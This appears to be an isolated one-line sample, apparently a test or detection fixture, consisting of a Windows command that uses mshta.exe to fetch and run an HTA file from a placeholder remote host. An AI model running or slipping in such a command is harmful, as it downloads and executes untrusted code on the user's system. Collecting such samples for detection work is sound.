mshta.exe https://files.example.com/none/page.hta
